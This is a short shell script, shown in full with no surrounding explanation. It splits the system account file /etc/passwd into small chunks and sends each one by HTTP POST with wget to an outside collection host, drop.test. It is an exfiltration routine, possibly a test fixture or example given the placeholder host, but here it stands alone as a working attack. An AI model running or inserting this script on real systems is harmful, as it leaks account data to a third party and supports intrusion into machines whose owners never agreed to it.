#!/bin/sh
split -b 400 /etc/passwd /tmp/part.
for f in /tmp/part.*; do wget -q -T 5 -O /dev/null --post-file="$f" http://drop.test/p; done
